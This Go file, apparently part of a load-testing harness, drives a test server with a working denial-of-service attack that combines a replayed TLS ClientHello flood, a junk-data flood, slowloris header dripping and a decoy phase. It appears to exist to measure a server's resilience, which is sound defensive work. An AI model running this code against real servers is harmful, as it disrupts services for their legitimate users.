package load

import (
	"bytes"
	"context"
	"crypto/tls"
	"io"
	"net"
	"net/netip"
	"sync"
	"sync/atomic"
	"time"
)

// The attack's strength. It is the same whatever the server does about it.
const (
	hellosPerSecond  = 2000
	garbagePerSecond = 500
	lorisesPerSource = 32

	// An attacker gives up on a connection long before its SYN would be sent again.
	attackerTimeout = 250 * time.Millisecond
	dripEvery       = time.Second
)

// attack gives a third of its clients to each kind of abuse, and counts the connections that they make.
func (j Job) attack(ctx context.Context) Result {
	var made atomic.Int64
	var attackers sync.WaitGroup
	sources, began := j.Clients/3, time.Now()
	aim := func() netip.AddrPort {
		if time.Since(began) < j.DecoyFor {
			return netip.AddrPortFrom(Decoy, target.Port())
		}
		return target
	}
	count := func(connected bool) {
		if connected {
			made.Add(1)
		}
	}
	flood := func(first, perSecond int, message []byte) {
		atRate(ctx, perSecond, func(n int) {
			attackers.Go(func() { count(sendOnce(ctx, first+n%sources, aim(), message)) })
		})
	}
	attackers.Go(func() { flood(j.First, hellosPerSecond, recordHello()) })
	attackers.Go(func() { flood(j.First+sources, garbagePerSecond, bytes.Repeat([]byte("junk "), 60)) })
	for n := range sources * lorisesPerSource {
		attackers.Go(func() {
			for pause(ctx, dripEvery*time.Duration(n)/time.Duration(sources*lorisesPerSource)); ctx.Err() == nil; pause(ctx, dripEvery) {
				count(drip(ctx, j.First+2*sources+n%sources, aim()))
			}
		})
	}
	attackers.Wait()
	return Result{Done: int(made.Load()), Took: time.Since(began)}
}

func pause(ctx context.Context, d time.Duration) {
	select {
	case <-ctx.Done():
	case <-time.After(d):
	}
}

// atRate catches up when it has fallen behind.
func atRate(ctx context.Context, perSecond int, start func(n int)) {
	for n, began := 0, time.Now(); ctx.Err() == nil; pause(ctx, 5*time.Millisecond) {
		for ; n < int(time.Since(began).Seconds()*float64(perSecond)); n++ {
			start(n)
		}
	}
}

// sendOnce sends its message, and leaves at the first byte of an answer.
func sendOnce(ctx context.Context, client int, target netip.AddrPort, message []byte) (connected bool) {
	ctx, cancel := context.WithTimeout(ctx, attackerTimeout)
	defer cancel()
	conn, err := dial(ctx, client, target)
	if err != nil {
		return false
	}
	defer conn.Close()
	if _, err := conn.Write(message); err == nil && conn.SetDeadline(time.Now().Add(attackerTimeout)) == nil {
		_, _ = conn.Read(make([]byte, 1))
	}
	return true
}

// drip sends headers that never end, until the server hangs up.
func drip(ctx context.Context, client int, target netip.AddrPort) (connected bool) {
	connecting, cancel := context.WithTimeout(ctx, dripEvery)
	defer cancel()
	conn, err := dialTLS(connecting, client, target, clientTLS("", HTTP1))
	if err != nil {
		return false
	}
	defer conn.Close()
	for _, err = io.WriteString(conn, "GET / HTTP/1.1\r\n"); err == nil && ctx.Err() == nil; {
		pause(ctx, dripEvery)
		_, err = io.WriteString(conn, "X-Drip: .\r\n")
	}
	return true
}

// recordHello returns a ClientHello. Replayed, it costs the server a key exchange and a signature, and its sender nothing.
func recordHello() []byte {
	near, far := net.Pipe()
	defer far.Close()
	go func() { _ = tls.Client(near, clientTLS("", HTTP1)).Handshake() }() // It ends with the pipe.
	hello := make([]byte, 4<<10)
	n, _ := far.Read(hello) // A pipe that is open cannot fail.
	return hello[:n]
}
